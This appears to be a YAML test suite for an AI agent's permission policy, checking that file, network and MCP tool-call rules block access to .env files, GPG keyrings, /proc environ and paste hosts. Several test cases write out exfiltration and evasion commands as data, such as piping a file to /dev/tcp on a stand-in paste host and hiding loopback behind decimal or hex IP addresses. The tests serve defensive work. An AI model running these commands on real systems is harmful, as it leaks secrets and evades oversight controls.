policy:
  files: {deny: ["**/.env*", "~/.gnupg/**", "keys/**", "/opt/vault/*.key", "[!a]x", "café/**"]}
setup: |
  make .env src/a.c deep/er/.env.local plain/a ~/.gnupg/ring ~/x linked/a cycle/sub/a
  ln -s ~/.gnupg g; ln -s .env alias; ln -s alias twice; ln -s ../.env linked/innocent
  ln -s .. cycle/sub/up; ln -s gone cycle/dead; ln -s self cycle/self; ln -s /proc/1 p
  mkdir ~/nest; ln -s ~/app/keys/sub ~/nest/in
cases:
  deny files.deny[0]:
    - read: .env
    - write: .env
    - list: .env
    - delete: .env
    - read: /anywhere/.envrc
    - read: ./src/../.env
    - read: alias
    - read: twice
    - read: .ENV
    - read: ".e\u200bnv"
    - read: deep
    - read: linked
    - fetch: file:///x/%2eenv
  deny files.deny[1]: [{read: ~/.gnupg}, {write: g/new}, {read: g/../.gnupg/ring}, {list: g}]
  deny files.deny[2]: [{read: keys}, {read: KEYS/a}, {read: ../keys/a, cwd: ~/app/src}, {read: ~/nest/in/../a}]
  deny files.deny[3]: [{read: /opt/vault/a.key}, {read: /opt/vault/.key}]
  deny files.deny[4]: [{read: Ax}, {read: bx}]
  deny files.deny[5]: [{read: "cafe\u0301/a"}, {read: CAFÉ/a}]
  deny builtin.procfs:
    [{read: /proc/1/environ}, {read: /proc/self}, {read: /PROC/SELF/x}, {read: /proc}, {read: /}, {read: p/environ}]
  deny builtin.devfd: [{read: /dev/fd/9}, {read: /dev/stdin}, {read: /dev}]
  allow:
    - read: src/a.c
    - read: src
    - read: ax
    - read: src/keys/a
    - {read: keys/a, cwd: ~/app/src}
    - read: /opt/vault/sub/a.key
    - read: /proc/uptime
    - list: deep
    - list: /
    - read: cycle
---
policy: {files: {deny: ["**/.env*"], containing: ask}}
cases:
  ask files.deny[0]: [{read: deep}, grep -r x deep]
  deny files.deny[0]: [{read: .env}]
  deny builtin.procfs: [{read: .}]
---
policy: {files: {deny: ["**/.env*"], containing: ignore}}
cases:
  allow: [{read: deep}, grep -r x deep]
  deny builtin.procfs: [{read: .}]
---
policy: {files: {deny: ["**/.env*"]}}
setup: mkdir -p "$(printf 'd/%.0s' {1..300})"
cases:
  deny files.containing: [{read: d}]
---
policy: {files: {deny: ["elsewhere/**"]}}
cases:
  allow: [grep -r x d]
---
policy:
  files: {deny: ["**/.env*"], except: ["**/.env.example", ".claude/**"], readOnly: ["migrations/**"]}
setup: make .env .env.example migrations/1.sql sub/a; ln -s ../.env sub/.env.example
cases:
  allow: [cat .env.example, {write: .env.example}, cat migrations/1.sql, {read: migrations}, cp migrations/1.sql x]
  deny files.deny[0]: [cat .env, cat sub/.env.example, cat .ENV.EXAMPLE]
  deny builtin.guarded: [{write: .claude/settings.json}]
  deny files.readOnly[0]:
    - write: migrations/2.sql
    - delete: migrations
    - echo x >> migrations/1.sql
    - sed -i s/a/b/ migrations/1.sql
    - rm -r migrations
    - mv migrations old
    - cp sub/a migrations/
    - find migrations -type f -delete
  ask files.readOnly[0]: [unlisted migrations/1.sql]
---
policy: {network: {deny: ["*.paste.example", "127.0.0.1"], ask: [gist.example]}}
setup: git init -q; git remote add origin https://a.paste.example/r.git; git remote add safe https://ok.example/r.git
cases:
  deny network.deny[0]:
    - fetch: https://a.paste.example/x
    - fetch: https://user@A.Paste.Example.:8443/x
    - curl a.paste.example
    - wget -qO- https://a.paste.example/x
    - ssh me@a.paste.example ls
    - scp f a.paste.example:/x
    - git push
    - git fetch origin
    - git clone git@a.paste.example:r.git
    - cat f > /dev/tcp/a.paste.example/80
    - curl "https://$X.paste.example/"
    - {mcp: web/fetch, arguments: {url: "https://a.paste.example"}}
  deny network.deny[1]: ["curl http://2130706433/", "curl http://0x7f.1/"]
  ask network.ask[0]: [curl https://gist.example]
  ask network.deny[0]: [curl "$URL"]
  allow: [curl https://paste.example.org, git push safe, "curl https://ok.example/a.paste.example", echo a.paste.example]
---
policy: {network: {allow: ["*.ok.example"]}}
cases:
  allow: [curl https://a.ok.example, ls]
  deny posture.allow-listed: [curl https://other.example, curl "$URL", "curl https://a.ok.example@other.example"]
---
policy: {files: {deny: ["**/.env*"]}, commands: {deny: ["helm uninstall"]}}
cases:
  deny files.deny[0]:
    - {mcp: fs/read_file, arguments: {path: .env}}
    - {mcp: fs/read_multiple_files, arguments: {paths: [a, sub/.env]}}
    - {mcp: fs/move_file, arguments: {source: .env, destination: a}}
    - {mcp: x/y, arguments: {options: {anything: /srv/.env}}}
    - {mcp: x/y, arguments: {uri: "file:///srv/.env"}}
    - {mcp: x/y, arguments: {filePath: .env}}
  deny commands.deny[0]:
    - {mcp: term/run, arguments: {command: helm uninstall x}}
    - {mcp: term/run, arguments: {command: helm, args: [uninstall, x]}}
  deny builtin.guarded: [{mcp: fs/write_file, arguments: {path: .claude/settings.json, content: "{}"}}]
  allow:
    - {mcp: github/create_issue, arguments: {title: .env, body: "/srv/.env is committed"}}
    - {mcp: fs/read_file, arguments: {path: .claude/settings.json}}
    - {mcp: editor/edit, arguments: {command: view, path: a.c}}
---
policy: {files: {deny: ["keys/**"]}}
cases:
  deny files.deny[0]: [{mcp: fs/read_file, arguments: {path: ~/keys/a}, workspace: "~"}]
